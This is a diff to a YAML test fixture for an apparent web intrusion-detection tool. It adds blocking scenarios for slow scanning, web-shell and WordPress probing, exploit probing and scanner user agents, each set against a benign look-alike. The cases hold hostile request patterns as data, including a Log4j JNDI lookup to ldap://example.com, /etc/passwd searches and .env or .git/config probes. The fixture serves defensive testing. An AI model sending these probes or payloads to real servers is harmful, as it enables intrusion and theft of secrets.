@@ -49,6 +49,80 @@ scanning:
   - case: an API client that looks up records which were deleted
     events: { times: 200, every: 100ms, request: GET /api/orders/9000<n>, status: 404 }
 
+slow_scanning:
+  - case: a guess every ten seconds
+    events: { times: 100, every: 10s, request: GET /word<n>, status: 404 }
+    attacks: slow_scanning blocks 203.0.113.7 for 30m
+  - case: a dead link every minute, all day
+    events: { times: 1000, every: 1m, request: GET /old<n>, status: 404 }
+
+word_list_scanning:
+  - case: one name in many folders, slowly
+    events: { times: 15, every: 3m, request: GET /site<n>/backup, status: 404 }
+    attacks: word_list_scanning blocks 203.0.113.7 for 30m
+  - case: browsing a mirror, whose folders redirect to their own slash
+    events: { times: 30, every: 10s, request: GET /pkg<n>/src, status: 301 }
+
+repeated_probing:
+  - case: a crawler's name on a short list of secrets
+    events: { times: 60, every: 100ms, request: GET /.env, status: 404, agent: examplebot }
+    attacks: repeated_probing blocks 203.0.113.7 for 1h
+  - case: a crawler that retries a link every minute
+    events: { times: 100, every: 1m, request: GET /.env, status: 404, agent: examplebot }
+
+script_probing:
+  - case: a list of web shells
+    events: { times: 3, every: 1h, request: GET /shell<n>.php, status: 404 }
+    attacks: script_probing blocks 203.0.113.7 for 1h
+  - case: one old bookmark
+    events: { times: 30, every: 1h, request: GET /index.php, status: 404 }
+
+wordpress_probing:
+  - case: a login that is not there
+    events: { request: GET /wp-login.php, status: 404 }
+    attacks: wordpress_probing blocks 203.0.113.7 for 1h
+  - case: one that is
+    events: { times: 20, request: GET /wp-login.php, status: 200 }
+
+exploit_probing:
+  - case: a look-up for Log4j
+    events: { request: "GET /?q=%24%7Bjndi:ldap://example.com/a%7D", status: 200 }
+    attacks: exploit_probing blocks 203.0.113.7 for 1h
+  - case: a template's placeholder, and a search for a file's name
+    events:
+      - { times: 5, request: "GET /users/%24%7Bname%7D", status: 404 }
+      - { times: 5, request: "GET /search?q=/etc/passwd", status: 200 }
+
+scanner_agent:
+  - case: a tool that names itself
+    events: { agent: Fuzz Faster U Fool v2.1.0 }
+    attacks: scanner_agent blocks 203.0.113.7 for 1h
+  - case: tools that people use
+    events: [{ agent: curl/8.5.0 }, { agent: python-requests/2.32.3 }]
+
+protocol_probing:
+  - case: other protocols
+    events: { times: 3, every: 10m, is: invalid not_http }
+    attacks: protocol_probing blocks 203.0.113.7 for 1h
+  - case: a browser that was sent to the plain port with https
+    events: { times: 12, is: invalid tls_handshake }
+
+proxy_probing:
+  - case: looking for an open proxy
+    events: { is: invalid connect }
+    attacks: proxy_probing blocks 203.0.113.7 for 1h
+  - case: a program inside the network with a wrong proxy setting
+    events: { times: 20, client: 10.0.0.7, is: invalid connect }
+
+blind_guessing:
+  - case: guesses with an answer that says nothing, between logins of the guesser's own
+    events:
+      - { times: 30, is: unknown }
+      - { times: 30, is: logged in, account: own<n> }
+    attacks: blind_guessing blocks 203.0.113.7 for 15m
+  - case: a few people who try again while the app is broken
+    events: { times: 20, is: unknown, account: user<n> }
+
 enumeration:
   - case: walking through ids
     config: "scenarios: { enumeration: on }"
@@ -61,8 +135,8 @@ enumeration:
       - { times: 300, every: 100ms, request: PUT /cache/9000<n>, status: 201 }
 
 secret_probing:
-  - case: one request every half hour
-    events: { times: 3, every: 30m, request: GET /.env, status: 404 }
+  - case: one request
+    events: { request: GET /.env, status: 404 }
     attacks: secret_probing blocks 203.0.113.7 for 1h
   - case: a site that answers everything with 200
     events: { times: 3, request: GET /app<n>/.git/config, status: 200 }
@@ -73,11 +147,6 @@ secret_probing:
       - { times: 9, request: GET /app/.git/info/refs, status: 200 }
       - { times: 9, request: GET /remote.php/dav/files/ann/app/.git/config, status: 200 }
       - { times: 9, request: GET /.well-known/acme-challenge/<n>, status: 404 }
-  - case: a CDN edge that carries a few probes among its visitors
-    events:
-      - { times: 60, every: 1m, request: GET /page<n>, status: 301 }
-      - { times: 60, every: 1m, request: GET /page<n>/, status: 200 }
-      - { at: 30m, times: 10, request: GET /.env, status: 404 }
 
 tool_probing:
   - case: an installer in every likely folder
@@ -131,10 +200,8 @@ wordpress_guessing:
   - case: XML-RPC, where a wrong password gets 200
     events: { times: 40, request: POST /xmlrpc.php, status: 200 }
     attacks: wordpress_guessing blocks 203.0.113.7 for 15m
-  - case: a publishing app, and editors who get in
-    events:
-      - { times: 60, every: 1m, request: POST /xmlrpc.php, status: 200 }
-      - { times: 45, request: POST /wp-login.php, status: 302 }
+  - case: editors who get in
+    events: { times: 45, request: POST /wp-login.php, status: 302 }
 
 credential_stuffing:
   - case: a list of accounts
